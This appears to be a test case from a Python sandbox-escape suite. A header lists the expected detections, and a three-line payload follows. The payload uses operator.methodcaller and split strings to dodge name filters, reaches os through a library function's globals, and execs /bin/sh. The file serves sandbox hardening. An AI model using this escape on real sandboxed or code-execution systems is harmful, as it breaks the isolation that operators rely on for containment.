# ---
# title: Call a dunder method with methodcaller
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["preamble:getter.dunder", "seccomp:syscall.exec", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: ["preamble:getter.dunder"], end: escaped, breaches: [exec]}
# ---
# It looks the method up and calls it in one step.
import operator, statistics
call = operator.methodcaller("__getattr" + "ibute__", "__glo" + "bals__")
call(statistics.mean)["sys"].modules["os"].execv("/bin/sh", ["sh", "-c", "echo ran"])
